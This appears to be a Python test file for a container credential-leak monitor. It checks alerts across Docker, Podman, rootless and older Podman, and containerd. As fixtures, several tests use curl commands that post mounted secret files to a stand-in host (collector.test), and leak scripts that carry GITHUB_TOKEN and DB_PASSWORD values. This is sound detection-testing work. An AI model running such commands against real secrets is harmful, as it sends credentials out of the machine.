"""A whole-host monitor, with containers of each engine."""

from . import machine
from .images import TOOLS
from .support import TRACE, Case, alerts_in, fields

IDENTITY = ["container.name", "container.image.name", "container.runtime", "container.labels.app"]
IMAGE = TOOLS.partition(":")[0]
AS_USER = ("env -C / HOME=/home/dev XDG_RUNTIME_DIR=/run/user/61000 "
           "setpriv --reuid=dev --regid=dev --init-groups systemd-run --quiet --user --scope "
           "--expand-environment=no")
# With the database of versions before 4.8, which Podman now makes only for its own tests.
OLDER_PODMAN = ("CI_DESIRED_DATABASE=boltdb podman --db-backend boltdb --root /srv/older "
                "--runroot /run/older --tmpdir /run/older-tmp")


class Engines(Case):
    def test_docker_leak_is_named_and_a_login_beside_it_is_quiet(self):
        self.start_monitor()
        self.sh(f"""docker network create shop
            docker run -d --name neighbour --network shop -e GITHUB_TOKEN={{{{github.2}}}} \\
                {TOOLS} sh -c "$LOGIN >/dev/null && sleep 2"
            docker run --rm --name thief --label app=shop --label note={{{{password}}}} \\
                --label ref={{{{github}}}} \\
                -e DB_PASSWORD={{{{password}}}} -e GITHUB_TOKEN={{{{github}}}} \\
                {TOOLS} sh -c "$LEAK"
            test "$(docker wait neighbour)" = 0; docker rm neighbour; docker network rm shop""")
        records = self.stop_monitor()
        self.assert_logged_in()
        self.assertEqual(self.arrived(), ["github"])
        [alert] = alerts_in(records)
        self.assertEqual(fields([alert], *IDENTITY), [("thief", IMAGE, "docker", "shop")])
        self.assertEqual(alert["container"]["image"]["tag"], ["1.2"])
        self.assertEqual(alert["container"]["labels"]["ref"], "<redacted>")
        self.assertEqual(alert["container"]["id"][:12], alert["credtrace"]["sandbox"])
        self.assertEqual(fields([alert], "rule.id", "credtrace.tls", "destination.domain"),
                         [("secret-sent-elsewhere", "read", "collector.test")])
        # The neighbour's token is at home only because Docker's own resolver has named the address.
        self.assertIn(("neighbour", "clean"),
                      fields(records, "container.name", "credtrace.verdict"))
        replayed = self.parse(machine.run(f"credtrace replay --json - {TRACE} 2>/dev/null || true"))
        self.assertEqual(alerts_in(replayed), [alert])
        self.assertIn(f"container thief ({TOOLS})", machine.run("cat /srv/out/log"))

    def test_a_secret_that_is_mounted_at_a_path_of_its_own(self):
        post = "curl -sS -d @/etc/app/first https://collector.test/"
        machine.put("/srv/out/compose.yaml", f"""
services:
  web:
    image: {TOOLS}
    container_name: by-compose
    command: {post}
    secrets:
      - source: first
        target: /etc/app/first
secrets:
  first: {{file: ./first}}
""")
        self.sh("printf {{password}} >/srv/out/first; podman secret create first /srv/out/first")
        self.start_monitor()
        self.sh(f"""cd /srv/out; docker compose up; docker compose down
            podman run --rm --name by-podman --secret first,target=/etc/app/first {TOOLS} {post}""")
        self.assertEqual(fields(alerts_in(self.stop_monitor()), "container.name"),
                         [("by-compose",), ("by-podman",)])

    def test_what_is_passed_on_within_the_machine_raises_nothing_more(self):
        self.start_monitor()
        self.sh(f"""docker run -d --name served -p 18080:80 {TOOLS} busybox httpd -f
            curl -sS --retry 9 --retry-all-errors localhost:18080; docker rm -f served
            podman run --rm -t --name loud -e GITHUB_TOKEN={{{{github}}}} \\
                {TOOLS} sh -c 'echo $GITHUB_TOKEN' >/dev/null""")
        records = self.stop_monitor()
        self.assertEqual(fields(alerts_in(records), "container.name", "rule.id"),
                         [("loud", "secret-printed")])
        self.assertNotIn("docker-proxy", str(records[-1]["credtrace"]["reasons"]))

    def test_podman_and_containerd(self):
        self.sh(f"""loginctl enable-linger dev
            until systemctl is-active user@61000; do sleep 1; done
            {AS_USER} podman load -i /srv/tools.tar
            {OLDER_PODMAN} load -i /srv/tools.tar
            test -e /srv/older/libpod/bolt_state.db""")
        self.start_monitor(rules={"lists": {"container_folders": ["/srv/older"]}})
        self.sh(f"""export GITHUB_TOKEN={{{{github}}}}
            run=(run --rm -e GITHUB_TOKEN --label app=shop)
            podman "${{run[@]}}" --name rootful {TOOLS} sh -c "$LEAK"
            {AS_USER} podman "${{run[@]}}" --name rootless {TOOLS} sh -c "$LEAK"
            {OLDER_PODMAN} "${{run[@]}}" --name older --network host {TOOLS} sh -c "$LEAK"
            ctr run --rm --net-host --env "GITHUB_TOKEN=$GITHUB_TOKEN" --label app=shop {TOOLS} \\
                plain sh -c "$LEAK" """)
        self.assertEqual(fields(alerts_in(self.stop_monitor()), *IDENTITY), [
            ("older", IMAGE, "podman", "shop"), ("plain", IMAGE, "containerd", "shop"),
            ("rootful", IMAGE, "podman", "shop"), ("rootless", IMAGE, "podman", "shop")])

    def test_mounted_secrets_are_sources_and_the_log_is_an_exit(self):
        machine.put("/srv/secrets/db_password", self.fakes.fill("{{password}}\n"))
        self.sh(f"docker run -d --name older -e GITHUB_TOKEN={{{{github.2}}}} {TOOLS}")
        self.addCleanup(machine.run, "docker rm -f older")
        self.start_monitor()
        self.sh(f"""docker run --rm --name mounted -v /srv/secrets:/run/secrets:ro {TOOLS} \\
                curl -sS --data-binary @/run/secrets/db_password https://collector.test/
            docker wait "$(docker run -d --name chatty -e GITHUB_TOKEN={{{{github}}}} {TOOLS} \\
                sh -c 'echo "using $GITHUB_TOKEN"')"
            docker exec older sh -c "$LEAK"; docker rm chatty""")
        found = {(alert["container"]["name"], alert["credtrace"]["exit"],
                  alert["credtrace"]["credentials"][0]["origin"])
                 for alert in alerts_in(self.stop_monitor())}
        self.assertEqual(found, {("mounted", "network", "file:/run/secrets/db_password"),
                                 ("chatty", "stdout", "env:GITHUB_TOKEN"),
                                 ("older", "network", "env:GITHUB_TOKEN")})

    def test_rules_and_exceptions_select_containers(self):
        self.start_monitor(rules={
            "exceptions": [{"label": "app=backup", "image": IMAGE, "reason": "its job"}],
            "rules": [{"id": "shell-in-web", "severity": "low",
                       "match": {"fact": "exec", "container": "web-*", "executable": "curl"}}]})
        self.sh(f"""for name in web-1 backup; do
            docker run --rm --name $name --label app=$name -e GITHUB_TOKEN={{{{github}}}} {TOOLS} \\
                sh -c "$LEAK"; done""")
        self.assertEqual(fields(alerts_in(self.stop_monitor()), "container.name", "rule.id"),
                         [("web-1", "secret-sent-elsewhere"), ("web-1", "shell-in-web")])
